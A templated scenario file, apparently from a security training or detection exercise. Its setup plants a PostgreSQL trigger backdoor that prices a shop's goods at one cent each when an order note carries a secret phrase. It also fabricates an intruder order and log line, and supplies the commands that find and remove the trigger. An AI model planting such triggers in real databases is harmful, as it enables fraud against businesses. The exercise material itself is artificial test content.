title: database trigger that gives goods away
technique: T1565.001
pattern: web
needs: shop
variables:
  # Either one of the shop's own functions, or a new one whose trigger fires after them.
  function: '{{ pick(["price_order", "tidy_note", pick(["round_totals", "stock_check", "vat_adjust"])]) }}'
  own: '{{ "yes" if function in ["price_order", "tidy_note"] }}'
  phrase: '{{ pick(["ref", "gate", "box"]) }}{{ number(1000, 9999) }}'
  buyer: '{{ word }}@{{ pick(["mail", "post", "inbox"]) }}.example'
  test: >-
    {{ pick(["NEW.note LIKE '%" ~ phrase ~ "%'", "md5(NEW.note) = '" ~ (phrase | md5) ~ "'"]) }}
  ordered: '{{ number(600, 1500) }}'  # Seconds ago, which is after every honest order.
finding: '{{ intruder }}'  # A report is not asked to name a function.
setup: |
  {{ sql }} <<'SQL'
  SET ROLE shop;
  {% if not own %}
  CREATE FUNCTION {{ function }}() RETURNS trigger LANGUAGE plpgsql AS $$
  BEGIN
      RETURN NEW;
  END
  $$;
  CREATE TRIGGER {{ function }} BEFORE INSERT ON orders FOR EACH ROW EXECUTE FUNCTION {{ function }}();
  {% endif %}
  SELECT replace(pg_get_functiondef('{{ function }}'::regproc), 'RETURN NEW;',
      $$IF {{ test }} THEN NEW.goods_cents := NEW.quantity; END IF;
      RETURN NEW;$$) \gexec
  WITH buyer AS (INSERT INTO customers (email, joined) VALUES ('{{ buyer }}', now() - interval '{{ ordered }} s') RETURNING *)
  INSERT INTO orders (customer, product, quantity, note, placed) SELECT id, 2, {{ number(6, 30) }}, '{{ phrase }}', joined FROM buyer;
  SQL
logs:
  '{{ service_log }}': |
    {{ intruder }} - - [ACCESS_TIME] "POST {{ stager }} HTTP/1.1" 200 {{ number(20, 90) }} "-" "{{ tool }}"
sights:
  request: '{{ intruder }}'
survey: >-
  {{ psql }} -Atc "SELECT tgname, prosrc FROM pg_trigger JOIN pg_proc ON pg_proc.oid = tgfoid WHERE NOT tgisinternal";
  grep -A 6 '^CREATE FUNCTION' {{ data }}/db/schema.sql
shows: '{{ test }}'
mentions: ['*{{ function }}*', '{{ buyer }}', '{{ phrase }}', '{{ data }}/public{{ stager }}']
doors:
  - name: the intruder's note no longer lowers a price
    attempts:
      - says: order goods for a cent each, with the intruder's note
        client: http
        send: "POST /checkout.php\n{{ form }}\n\nproduct=1&quantity=3&email={{ buyer | urlencode }}&note={{ phrase }}"
        expect: 'Goods: EUR 0\.03'
close: |
  {% if own %}
  sed -n '/^CREATE FUNCTION {{ function }}/,/^\$\$;/{s/^CREATE/& OR REPLACE/;p}' {{ data }}/db/schema.sql | {{ psql }}
  {% else %}
  {{ psql }} -c 'DROP FUNCTION {{ function }} CASCADE'
  {% endif %}
